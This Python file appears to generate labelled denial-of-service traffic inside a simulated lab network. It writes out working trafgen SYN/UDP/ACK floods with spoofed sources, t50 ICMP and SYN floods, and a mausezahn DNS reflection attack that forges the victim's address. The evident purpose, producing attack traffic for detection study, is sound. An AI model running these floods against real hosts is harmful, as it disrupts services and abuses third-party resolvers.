"""Packet floods with trafgen, t50 and mausezahn. Each would make up addresses if given none."""

import time

from lab.catalogue import scenario
from lab.clients.packets import dns_query
from lab.network import Host
from lab.scenarios.staging import stage
from lab.scenarios.toolbox.common import listing
from lab.scene import Scene
from lab.servers.data import dns
from lab.servers.simple import open_ports

MAX_PACKETS = 40_000
MAX_BYTES = 12_000_000


def opponents(scene: Scene, sources: int) -> tuple[Host, Host]:
    scene.far_side = None  # The delaying cable cannot carry a flood.
    attacker, victim = scene.client(sources, scattered=True), scene.server()
    if sources > 1 or scene.dice.chance(0.5):
        attacker.silence()
    return attacker, victim


def budget(size: int) -> int:
    return min(MAX_PACKETS, MAX_BYTES // (size + 60))


@scenario(holdout=3, heavy=True)
def trafgen_flood(scene: Scene) -> None:
    """SYNs from many sources, UDP in one five-tuple, and ACKs from a few sources."""
    dice = scene.dice
    kind, sources = scene.cycle(
        [("syn", dice.size(500, 3000)), ("udp", 1), ("ack", dice.size(3, 60))]
    )
    attacker, victim = opponents(scene, sources)
    port, size = scene.port(dice.choice([80, 443])), 0
    if kind == "udp":
        size = dice.choice([18, 64, 512, 1024, 1400])
        upper = f"udp(sp={dice.randrange(1024, 65536)}, dp={port}), fill(0x42, {size})"
    else:
        open_ports(victim, [port])
        flag = "syn" if kind == "syn" else "ack, aseq=drnd()"
        window = dice.choice([16, 512, 29200, 65535])
        upper = f"tcp(sp=drnd(), dp={port}, seq=drnd(), {flag}, win={window})"
    version = "ipv6" if scene.v6 else "ipv4"
    templates = listing(
        "flood.cfg",
        (
            f"{{ eth(da={victim.mac}), {version}(sa={source}, da={victim.address}, ttl=64),"
            f" {upper} }}"
            for source in attacker.addresses
        ),
    )
    rate = dice.scale(1000, 20_000)
    count = min(int(rate * dice.uniform(8, 20)), budget(size))
    stage(scene, "dos", attacker, victim, count / rate)
    # By default it tunes socket memory and interrupts, which the whole machine shares.
    options = f"--no-sock-mem --notouch-irq -C -P 1 --rand -n {count} --gap {1e6 / rate:.0f}us"
    attacker.run(f"timeout 50 trafgen -o eth0 -i {templates} {options}", says="packets outgoing")


@scenario(holdout=2, heavy=True)
def t50_flood(scene: Scene) -> None:
    """Echo requests or SYNs, in bursts at t50's one speed. Its bad checksums draw no answer."""
    dice = scene.dice
    scene.v6 = False
    attacker, victim = opponents(scene, 1)
    open_ports(victim, [port := scene.port(dice.choice([80, 443, 25]))])
    packet = scene.cycle(["--protocol ICMP", f"--protocol TCP --syn --dport {port}"])
    bursts, pause = dice.randint(4, 10), dice.uniform(0.2, 1.5)
    count = dice.size(15_000, MAX_PACKETS) // bursts
    stage(scene, "dos", attacker, victim, bursts * pause)
    for _ in range(bursts):
        attacker.run(
            f"timeout 20 t50 {victim.address}/32 --saddr {attacker.address}"
            f" --threshold {count} {packet}"
        )
        time.sleep(pause)


@scenario(holdout=1, heavy=True)
def mausezahn_reflection(scene: Scene) -> None:
    """Real resolvers answer queries that bear the victim's address."""
    dice = scene.dice
    scene.v6, scene.far_side = False, None
    resolvers, victim = scene.client(dice.size(20, 250)), scene.server()
    dns(scene, resolvers)
    scene.evidence = b"\x03lab\x04test"
    query = dns_query(dice, "lab.test", "TXT")
    rate = dice.scale(1000, 8000)
    count = min(int(rate * dice.uniform(8, 20)), budget(450))
    way = f"-A {victim.address} -B {resolvers.addresses[0]}-{resolvers.addresses[-1]}"
    speed = f"-c {count // len(resolvers.addresses)} -d {1e6 / rate:.0f}"
    packet = (
        f"udp sp={dice.choice([80, 443, dice.randrange(1024, 65536)])},dp=53,p={query.hex(':')}"
    )
    stage(scene, "dos", resolvers, victim, count / rate)
    # The queries stay inside the resolvers' host: a sensor by the victim sees only answers.
    resolvers.run(f"timeout 50 mausezahn eth0 {way} {speed} -t {packet}")
